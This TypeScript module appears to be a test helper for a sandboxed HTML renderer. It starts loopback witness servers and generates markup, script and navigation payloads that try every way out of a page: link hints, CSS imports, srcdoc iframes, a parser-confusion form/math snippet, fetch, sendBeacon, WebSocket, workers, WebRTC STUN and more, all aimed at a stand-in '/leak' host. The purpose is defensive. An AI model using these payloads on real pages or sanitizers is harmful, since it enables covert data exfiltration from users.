import { createSocket } from "node:dgram";
import { once } from "node:events";
import { createServer } from "node:http";
import { type AddressInfo, connect, createServer as createRelay, type Socket } from "node:net";

/** A host that nobody has accepted, and a tap on the daemon's line. Both are on loopback. */
export async function startWitnesses(daemonPort: number) {
  const seen = { connections: 0, datagrams: 0, paths: [] as string[], toDaemon: "" };
  const sockets: Socket[] = [];
  const outside = createServer(({ url = "" }, response) => {
    seen.paths.push(url);
    response.writeHead(200, { "access-control-allow-origin": "*" }).end();
  }).on("connection", (socket) => {
    seen.connections++;
    sockets.push(socket);
  });
  const tap = createRelay((socket) => {
    const onward = connect(daemonPort, "127.0.0.1");
    for (const each of [socket, onward]) sockets.push(each.on("error", () => each.destroy()));
    socket.on("data", (bytes) => (seen.toDaemon += bytes.toString("latin1")));
    socket.pipe(onward).pipe(socket);
  });
  const stun = createSocket("udp4").on("message", () => seen.datagrams++);
  const listeners = [outside.listen(0, "127.0.0.1"), tap.listen(0, "127.0.0.1"), stun.bind(0, "127.0.0.1")];
  await Promise.all(listeners.map((each) => once(each, "listening")));
  const [host, daemon, udp] = listeners.map((each) => `127.0.0.1:${(each.address() as AddressInfo).port}`);
  function close(): void {
    for (const socket of sockets) socket.destroy();
    for (const each of listeners) each.close();
  }
  return { seen, host, daemon, udp, close };
}

/** Every way out that needs no script. Each address holds `leak`. */
export const markupTo = (host: string): string => {
  const to = `http://${host}/leak`;
  return `
<base href="${to}/base/"><meta http-equiv="refresh" content="0;url=${to}/refresh">
${["preconnect", "dns-prefetch", "prefetch", "prerender", "preload", "modulepreload", "icon", "manifest", "stylesheet"]
  .map((rel) => `<link rel="${rel}" as="image" href="${to}/${rel}">`)
  .join("")}
<style>@import "${to}/import"; @font-face { font-family: f; src: url(${to}/font) } p { font-family: f; background: url(${to}/css) }</style>
<p>Text</p><img src="${to}/img"><img srcset="${to}/srcset 1x"><video autoplay src="${to}/video" poster="${to}/poster"></video>
<svg><image href="${to}/svg"/><use href="${to}/use#a"/></svg><object data="${to}/object"></object><embed src="${to}/embed">
<iframe src="${to}/frame"></iframe><iframe srcdoc="<link rel=preconnect href=${to}><img src=${to}/nested>"></iframe>
<form><math><mtext></form><form><mglyph><style></math><link rel=preconnect href=${to}></style></mglyph></form></mtext></math></form>
<script src="${to}/script"></script>
<script type="speculationrules">{"prefetch":[{"urls":["${to}/speculation"]}]}</script>
<a href="${to}/link" ping="${to}/ping">Link</a> <a href="${to}/tab" target="_blank">Tab</a>
<form action="${to}/form"><button>Submit</button></form>`;
};

const callOut = (udp: string) =>
  `{ const peer = new RTCPeerConnection({ iceServers: [{ urls: 'stun:${udp}' }] }); peer.createDataChannel('a'); peer.setLocalDescription() }`;

/** Every way out for a script that leaves its page where it is. */
export const scriptTo = (host: string, udp: string): string => {
  const to = `http://${host}/leak`;
  const nested = JSON.stringify(`<script>${callOut(udp)}; fetch('${to}/inner')</script>`).replaceAll("</", "<\\/");
  const ways = [
    `fetch("${to}/fetch", { mode: "no-cors" })`,
    `{ const request = new XMLHttpRequest(); request.open("GET", "${to}/xhr"); request.send() }`,
    `navigator.sendBeacon("${to}/beacon")`,
    `new WebSocket("ws://${host}/leak/socket")`,
    `new EventSource("${to}/events")`,
    `new WebTransport("https://${udp}/leak").ready`,
    `import("${to}/module")`,
    `new Image().src = "${to}/image"`,
    `new Worker(URL.createObjectURL(new Blob(["fetch('${to}/worker')"])))`,
    `navigator.serviceWorker.register("${to}/service")`,
    `open("${to}/open")`,
    `top.location = "${to}/top"`,
    `parent.location = "${to}/parent"`,
    `parent.document.write("<img src=${to}/outer>")`,
    `parent.postMessage("<img src=${to}/posted>", "*")`,
    `Object.assign(add("link"), { rel: "preconnect", href: "${to}" })`,
    `Object.assign(add("link"), { rel: "prefetch", href: "${to}/hint" })`,
    `Object.assign(add("iframe"), { src: "${to}/made-frame" })`,
    `Object.assign(add("iframe"), { srcdoc: ${nested} })`,
    `add("div").attachShadow({ mode: "closed" }).append(Object.assign(document.createElement("iframe"), { srcdoc: ${nested} }))`,
    callOut(udp),
  ];
  return `<script>{
const add = (tag) => document.body.appendChild(document.createElement(tag));
Promise.allSettled([${ways.map((way) => `async () => { ${way.startsWith("{") ? way : `await (${way})`} }`).join(",\n")}].map((way) => way()))
  .then(() => add("output").append("Tried all"));
}</script>`;
};

/** Each of these ends the page that tries it. */
export const navigationsTo = (host: string): string[] => [
  `location = "http://${host}/leak/location"`,
  `document.body.appendChild(Object.assign(document.createElement("form"), { action: "http://${host}/leak/post" })).submit()`,
  `Object.assign(document.createElement("a"), { href: "http://${host}/leak/click" }).click()`,
  `document.head.append(Object.assign(document.createElement("meta"), { httpEquiv: "refresh", content: "0;url=http://${host}/leak/meta" }))`,
];
